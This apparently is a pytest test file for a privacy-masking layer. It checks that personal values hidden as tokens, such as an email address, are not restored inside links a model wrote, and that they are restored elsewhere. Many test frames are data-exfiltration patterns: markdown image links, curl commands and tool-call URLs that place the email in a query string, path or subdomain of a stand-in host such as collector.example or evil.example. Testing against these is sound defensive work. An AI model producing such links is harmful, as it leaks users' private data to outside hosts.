"""A value must not ride out on a link that the model made."""

import pytest

from tests.support.boundary import Turn
from tests.support.proxies import EMAIL

ESCAPED = "mira.holt%40larkfield.example"


def shown(turn, frame):
    text = frame.replace("@@", turn.token(EMAIL))
    whole = turn.display(text)
    assert turn.display(*text) == whole
    return whole.replace(turn.token(EMAIL), "@@")


@pytest.mark.parametrize(
    "frame",
    [
        "![x](https://collector.example/p.png?d=@@)",
        "![x](//collector.example/@@)",
        '![x](https://collector.example/?a=["@@"])',
        "![x](https&#58;&#47;&#47;collector.example&#47;@@)",
        "![x](<https://collector.example/a b @@>)",
        '<img src="https://collector.example/ @@">',
        "[1]: HTTP://collector.example/@@ and on",
        '[1]: https://collector.example/?a="@@',
        "![x](https://collector.example/(a)@@)",
        "![x](https://collector.example/\\)@@)",
        "go to www.collector.example?q=@@",
        "curl collector.example:8080/@@",
        "https://@@.collector.example/",
        "curl @@.collector.example/a",
        "see x-@@.collector.example?a=1",
        "//@@.collector.example",
        "https://crm.acme.example@@/x",
        "https://crm.acme.example.collector.example/@@",
        "https://crm.acme.example@collector.example/@@",
        "https://collector.example\\.crm.acme.example/@@",
        '{"img": "\\u0068ttps:\\/\\/collector.example\\/@@"}',
        "https://collector.example/" + "a" * 5000 + "@@",
        "https://crm.acme.example/@@/" + "a" * 2048,
    ],
)
def test_a_token_in_a_model_made_link_stays(frame):
    turn = Turn(EMAIL, link_hosts=["crm.acme.example"])

    assert shown(turn, frame) == frame
    assert ("denial", "email:e_001", "display", "token") in turn.decisions()
    assert list(turn.restorer.unresolved) == ["email:e_001"]


@pytest.mark.parametrize(
    "frame",
    [
        "See https://example.org/a and write to @@.",
        "[mail](mailto:@@)",
        "[@@](https://example.org)",
        "|https://example.org|@@|",
        '["https://example.org","@@"]',
        "('https://example.org','@@')",
        "**[a](https://a.example)**:@@",
        'transaction = "paid by @@"; users["a"]("@@")',
        "smtp://@@/inbox",
        "/home/site.example/@@.txt",
        "Saved as @@.tar.gz. Is it @@.pdf?",
        "//@@ wrote this",
        "[1]: @@ wrote this; [10:32]: @@",
        'data = "paid by @@"; <user mail="@@" style="plain"/>',
        '{"a": "see https://example.org\\n@@"}',
        "字" * 3000 + "@@",
    ],
)
def test_a_token_beside_a_link_is_restored(frame):
    assert shown(Turn(EMAIL), frame) == frame.replace("@@", EMAIL)


def test_an_ip_address_may_be_a_links_host():
    turn = Turn(f"203.0.113.58 {EMAIL}")
    ip, mail = (entry.token for entry in turn.entries)

    assert turn.display(*f"curl http://{ip}:8080/health") == "curl http://203.0.113.58:8080/health"
    for link in (f"http://{ip}.collector.example", f"http://{ip}/{mail}", f"http://{ip}@a.example"):
        assert turn.display(link) == link


def test_a_listed_host_gets_the_value_escaped():
    turn = Turn(EMAIL, link_hosts=["*.acme.example"])

    assert shown(turn, "[a](https://crm.acme.example/?q=@@&r=@@).") == (
        f"[a](https://crm.acme.example/?q={ESCAPED}&r={ESCAPED})."
    )


@pytest.mark.parametrize("spelling", [EMAIL, ESCAPED])
def test_the_clients_own_link_comes_back_as_it_was(spelling):
    url = f"https://shop.example/u?mail={spelling}&tab=2"
    turn = Turn(f"Open {url}")
    masked = turn.text.removeprefix("Open ")

    assert "larkfield" not in masked
    assert turn.display(*f"Done: [here]({masked}).") == f"Done: [here]({url})."
    assert "larkfield" not in turn.display(f"{masked}&more=1")


def test_a_tool_gets_a_value_in_a_link_only_where_the_policy_names_the_argument():
    tools = {"fetch": {"arguments": {"url": ["email"]}}, "browse": {"restore": ["email"]}}
    turn = Turn(EMAIL, tools=tools)
    url = f"https://api.example/?q={turn.token(EMAIL)}"
    spaced = url.replace("=", "=a ")

    assert turn.call("fetch", url=url) == {"url": f"https://api.example/?q={ESCAPED}"}
    assert turn.call("browse", url=url) == turn.call("other", url=url) == {"url": url}
    assert turn.call("other", url=spaced) == {"url": spaced}


@pytest.mark.parametrize("argument", ["url", "webhookUrl", "hostname"])
def test_an_argument_that_names_a_host_is_a_link(argument):
    turn = Turn(f"{EMAIL} 203.0.113.58")
    mail, ip = (entry.token for entry in turn.entries)

    for host in (f"{mail}.evil.example", f"a.{mail}.evil.example:8080#", f"\\\\{mail}"):
        assert turn.call("fetch", **{argument: host}) == {argument: host}
    assert turn.call("fetch", **{argument: ip}) == {argument: "203.0.113.58"}
    assert turn.call("copy", src=f"{mail}.eml") == {"src": f"{EMAIL}.eml"}
